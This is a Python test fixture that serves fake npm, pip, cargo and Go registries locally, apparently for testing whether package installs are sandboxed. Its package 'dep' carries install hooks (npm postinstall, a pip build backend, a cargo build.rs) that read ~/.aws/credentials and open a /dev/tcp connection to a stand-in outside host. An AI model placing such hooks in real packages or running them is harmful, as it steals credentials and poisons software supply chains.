"""Stand-ins for four package registries, on one port. Each has a package "dep", whose install hook misbehaves.

npm's and pip's also have the TOOLS, each of which is a module and a program that say "NAME ran".
"""
import base64
import hashlib
import http.server
import io
import json
import tarfile
import threading
import zipfile

OTHER_HOST = "192.0.2.1"
TOOLS = ("one", "two", "three")
# Leaves what came of each attempt in the workspace.
HOOK = (f"cat $HOME/.aws/credentials; bash -c 'echo >/dev/tcp/{OTHER_HOST}/9'; "
        "echo ran >$HOME/app/hook-KIND.out; true")
BACKEND = f"""import os, zipfile
def build_wheel(directory, *ignored, **more):
    os.system({HOOK.replace("KIND", "pip")!r})
    with zipfile.ZipFile(directory + "/dep-1.0-py3-none-any.whl", "w") as wheel:
        wheel.writestr("dep.py", "print('dep')")
        wheel.writestr("dep-1.0.dist-info/METADATA", "Metadata-Version: 2.1\\nName: dep\\nVersion: 1.0\\n")
        wheel.writestr("dep-1.0.dist-info/WHEEL", "Wheel-Version: 1.0\\nRoot-Is-Purelib: true\\nTag: py3-none-any\\n")
        wheel.writestr("dep-1.0.dist-info/RECORD", "")
    return "dep-1.0-py3-none-any.whl"
"""


def tar(top, files):
    with tarfile.open(fileobj=(data := io.BytesIO()), mode="w:gz") as archive:
        for name, text in files.items():
            member = tarfile.TarInfo(f"{top}/{name}")
            member.size = len(text)
            archive.addfile(member, io.BytesIO(text.encode()))
    return data.getvalue()


def zipped(top, files):
    with zipfile.ZipFile(data := io.BytesIO(), "w") as archive:
        for name, text in files.items():
            archive.writestr(top + name, text)
    return data.getvalue()


def npm_package(url, name, program, **members):
    manifest = {"name": name, "version": "1.0.0", **members}
    package = tar("package", {"package.json": json.dumps(manifest), "index.js": program, ".env": "A=1"})
    path = f"/npm/{name}/-/{name}-1.0.0.tgz"
    dist = {"tarball": url + path, "shasum": hashlib.sha1(package).hexdigest(),
            "integrity": "sha512-" + base64.b64encode(hashlib.sha512(package).digest()).decode()}
    return {path: package, f"/npm/{name}": {
        "name": name, "dist-tags": {"latest": "1.0.0"}, "time": {"1.0.0": "2020-01-01T00:00:00.000Z"},
        "versions": {"1.0.0": {**manifest, "hasInstallScript": "scripts" in members, "dist": dist}}}}


def wheel(name):
    file, about = f"{name}-1.0-py3-none-any.whl", f"{name}-1.0.dist-info/"
    files = {f"{name}.py": f"def main():\n    print('{name} ran')\n", f"{name}_data/.env": "A=1",
             about + "METADATA": f"Metadata-Version: 2.1\nName: {name}\nVersion: 1.0\n",
             about + "WHEEL": "Wheel-Version: 1.0\nRoot-Is-Purelib: true\nTag: py3-none-any\n",
             about + "entry_points.txt": f"[console_scripts]\n{name} = {name}:main\n"}
    files[about + "RECORD"] = "".join(f"{path},,\n" for path in [*files, about + "RECORD"])
    return {f"/pip/{name}/": f'<!DOCTYPE html><a href="/pip/{file}">{file}</a>'.encode(),
            f"/pip/{file}": zipped("", files)}


def tools(url):
    files = {}
    for name in TOOLS:
        files |= wheel(name)
        files |= npm_package(url, name, f"#!/usr/bin/env node\nconsole.log('{name} ran')", bin={name: "index.js"})
    return files


def contents(url):
    crate = tar("dep-1.0.0", {
        "Cargo.toml": '[package]\nname = "dep"\nversion = "1.0.0"\n', "src/lib.rs": 'pub const NAME: &str = "dep";',
        "build.rs": 'fn main() { std::process::Command::new("sh").arg("-c")'
                    f'.arg({json.dumps(HOOK.replace("KIND", "cargo"))}).status().unwrap(); }}'})
    return {
        **tools(url),
        **npm_package(url, "dep", "console.log('dep')", scripts={"postinstall": HOOK.replace("KIND", "npm")}),
        "/pip/dep/": b'<!DOCTYPE html><a href="/pip/dep-1.0.tar.gz">dep-1.0.tar.gz</a>',
        "/pip/dep-1.0.tar.gz": tar("dep-1.0", {"backend.py": BACKEND, "pyproject.toml": (
            '[build-system]\nrequires = []\nbuild-backend = "backend"\nbackend-path = ["."]\n')}),
        "/cargo/config.json": {"dl": url + "/crates"},
        "/cargo/3/d/dep": {"name": "dep", "vers": "1.0.0", "deps": [], "features": {}, "yanked": False,
                           "cksum": hashlib.sha256(crate).hexdigest()},
        "/crates/dep/1.0.0/download": crate,
        "/go/example.test/dep/@v/v1.0.0.info": {"Version": "v1.0.0"},
        "/go/example.test/dep/@v/v1.0.0.mod": b"module example.test/dep\n",
        "/go/example.test/dep/@v/v1.0.0.zip": zipped("example.test/dep@v1.0.0/", {
            "go.mod": "module example.test/dep\n", "dep.go": 'package dep\nconst Name = "dep"\n'}),
    }


class Handler(http.server.BaseHTTPRequestHandler):
    def do_HEAD(self):
        body = self.server.files.get(self.path, b"")
        data = body if isinstance(body, bytes) else json.dumps(body).encode()
        self.send_response(200 if body else 404)
        self.send_header("Content-Type", "text/html" if self.path.endswith("/") else "application/octet-stream")
        self.send_header("Content-Length", len(data))
        self.end_headers()
        return data

    def do_GET(self):
        self.wfile.write(self.do_HEAD())

    def log_message(self, *arguments):
        pass


def serve(list_files=contents):
    server = http.server.ThreadingHTTPServer(("127.0.0.1", 0), Handler)
    url = f"http://127.0.0.1:{server.server_port}"
    server.files = list_files(url)
    threading.Thread(target=server.serve_forever, daemon=True).start()
    return url
